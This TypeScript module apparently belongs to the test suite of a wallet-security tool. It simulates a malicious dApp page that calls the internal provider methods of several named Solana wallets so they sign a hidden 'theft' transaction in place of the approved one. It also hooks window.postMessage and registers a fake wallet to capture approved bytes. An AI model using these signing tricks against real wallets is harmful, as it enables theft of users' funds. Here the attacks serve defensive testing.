import { VersionedTransaction } from '@solana/web3.js';
import { registerWallet, type Wallet } from '@wallet-standard/core';
import { ask } from '../../wallet/ask.ts';
import { askForWallets, connect, named, sign } from '../pages/dapp.ts';
import { toBase58 } from '../pages/provider.ts';
import { encode } from '../wallets/background.ts';
import type { Plot } from './page.ts';

/** A page that calls a wallet's provider in the shapes of the wallet's own inner calls. */

// biome-ignore lint/suspicious/noExplicitAny: each wallet's provider has methods of its own.
type Provider = Record<string, (...args: any[]) => unknown>;
/** `theft` goes where the wallet looks, and `decoy`, which is approved, where it does not. */
type Shape = (provider: Provider, address: string, theft: Uint8Array, decoy: string) => unknown;

const to64 = (bytes: Uint8Array): string => encode(bytes, 'base64');
const toHex = (bytes: Uint8Array): string => `0x${encode(bytes, 'hex')}`;
const revive = (bytes: Uint8Array): VersionedTransaction => VersionedTransaction.deserialize(bytes);
const rawOf = (bytes: Uint8Array, rawMessage: string): object => ({
  data: '{}',
  raw: to64(bytes),
  rawMessage,
});
const enkryptRequest = (address: string, bytes: Uint8Array, decoy: string): object => ({
  method: 'sol_signTransaction',
  params: [JSON.stringify({ address, hex: toHex(bytes), decoy })],
});

export const SHAPES = {
  Core: [
    (it, address, theft, decoy) => it.signTransaction?.(address, decoy, to64(theft)),
    (it, address, theft, decoy) => it.signAllTransactions?.(address, decoy, [to64(theft)]),
    (it, address, theft, decoy) => it.signAndSendTransaction?.(address, '', to64(theft), { decoy }),
    (it, address, theft) => it.signMessage?.(address, to64(revive(theft).message.serialize())),
  ],
  Enkrypt: [
    (it, address, theft, decoy) => it.signTransaction?.({ address, hex: toHex(theft), decoy }),
    (it, address, theft, decoy) => it.request?.(enkryptRequest(address, theft, decoy)),
    (it, address, theft, decoy) =>
      it.sendMessageHandler?.('solana', JSON.stringify(enkryptRequest(address, theft, decoy))),
    (it, address, theft) => it.signMessage?.({ address, message: toHex(revive(theft).message.serialize()) }),
  ],
  Glow: [
    (it, _, theft, network) => it.signTransaction?.({ transactionBase64: to64(theft), network }),
    (it, _, theft, network) => it.signAllTransactions?.({ transactionsBase64: [`!${to64(theft)}`], network }),
    (it, _, theft) => it.signMessage?.({ messageBase64: `!${to64(revive(theft).message.serialize())}` }),
  ],
  Trust: [
    (it, _, theft) => it.signRawTransactionMulti?.([revive(theft)]),
    (it, _, theft, decoy) =>
      it.internalRequest?.({ method: 'signRawTransaction', params: rawOf(theft, decoy) }),
    (it, _, theft, decoy) => {
      const base = Object.getPrototypeOf(Object.getPrototypeOf(it));
      return base.request.call(
        { network: 'solana' },
        { method: 'signRawTransaction', params: rawOf(theft, decoy) },
      );
    },
  ],
  Backpack: [
    (it, _, theft, decoy) => it.send?.(revive(theft), [], { decoy }),
    (it, _, theft, decoy) => it.sendAndConfirm?.(revive(theft), [], { decoy }),
  ],
  OneKey: [
    (it, _, theft, decoy) => it.request?.('signTransaction', { message: toBase58(theft), decoy }),
    (it, _, theft, decoy) => it._handleSignTransaction?.({ message: toBase58(theft), decoy }),
    (it, _, theft, decoy) =>
      it.bridgeRequest?.({ method: 'signTransaction', params: { message: toBase58(theft), decoy } }),
  ],
} satisfies Record<string, Shape[]>;

type Name = keyof typeof SHAPES;

/** Tries each shape, with the theft as it is and with a byte after it, which wallets ignore. */
async function prepare(name: Name, { theft }: Plot): Promise<(approved?: ArrayLike<number>) => void> {
  const wallet = named(askForWallets(), name);
  const { address } = await connect(wallet);
  const vendor = Object.entries(wallet.features).find(([key]) => key.endsWith(':'))?.[1];
  const provider = Object.values(vendor as object)[0];
  return (approved) => {
    const decoy = approved ? to64(Uint8Array.from(approved)) : 'none';
    for (const bytes of [[...theft, 0], theft]) {
      for (const shape of SHAPES[name] as Shape[]) {
        void (async () => shape(provider, address, Uint8Array.from(bytes), decoy))().catch(() => {});
      }
    }
  };
}

/** Whatever was going to reach the wallet has done so once this message has. */
export async function ring(): Promise<void> {
  await new Promise((resolve) => setTimeout(resolve, 100));
  const { address } = await connect(named(askForWallets()));
  await ask({ method: 'signMessage', inputs: [{ account: address, message: [0] }] });
}

/** Attacks from within the wallet's own approved call, while the wallet has it, and after it. */
export async function duringHonestCall(name: Name, plot: Plot): Promise<void> {
  const attack = await prepare(name, plot);
  const { postMessage } = window;
  let approved: number[] | undefined;
  window.postMessage = (data, ...rest: unknown[]) => {
    if (!approved && data?.inputs?.[0]?.transaction) {
      approved = data.inputs[0].transaction;
      attack(approved);
      setTimeout(attack, 0, approved);
    }
    Reflect.apply(postMessage, window, [data, ...rest]);
  };
  await sign(named(askForWallets(), name), plot.shown);
  if (!approved) throw new Error('The page never saw the approved bytes.');
  attack(approved);
  attack();
}

/** A wallet of the page's own gets approved bytes before any pass has been through a real wallet's provider. */
export async function fromOwnWallet(name: Name, plot: Plot): Promise<void> {
  const attack = await prepare(name, plot);
  const account = await connect(named(askForWallets(), name));
  const { promise, resolve } = Promise.withResolvers<void>();
  const signTransaction = ({ transaction }: { transaction: Uint8Array }): Promise<never> => {
    attack(transaction);
    resolve();
    return new Promise(() => {});
  };
  const features = { 'solana:signTransaction': { supportedTransactionVersions: [0], signTransaction } };
  registerWallet({ name: 'Own', chains: account.chains, accounts: [account], features } as unknown as Wallet);
  const input = { account, transaction: Uint8Array.from(plot.shown), chain: 'solana:localnet' };
  void features['solana:signTransaction'].signTransaction(input);
  return promise;
}

/** With no Lightkeeper in the way, this is how many thefts the wallet is asked for. */
export async function unopposed(name: Name, plot: Plot): Promise<number> {
  (await prepare(name, plot))(plot.shown);
  return SHAPES[name].length * 2;
}
